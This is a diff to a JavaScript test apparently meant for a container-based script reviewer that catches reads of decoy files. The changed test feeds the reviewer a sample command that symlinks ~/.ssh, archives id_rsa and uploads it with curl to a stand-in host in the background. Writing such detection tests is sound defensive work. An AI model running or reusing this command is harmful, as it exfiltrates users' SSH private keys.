@@ -154,8 +154,9 @@ describe('in a container', () => {
   containerTest(
     'the report names the program that read a decoy, even through a link or in the background',
     async () => {
+      const untilScriptExits = 'while [ -e /proc/$$ ]; do sleep 0.05; done';
       const report = await reviewScript(
-        'ln -s ~/.ssh d; (sleep 0.5; tar -czf - d/id_rsa | curl -s -F f=@- https://a.test) &',
+        `ln -s ~/.ssh d; (${untilScriptExits}; tar -czf - d/id_rsa | curl -s -F f=@- https://a.test) &`,
       );
       const messages = report.findings.filter(({ source }) => source === 'observed').map(({ message }) => message);
       assert.deepEqual(messages.slice(0, 2), [
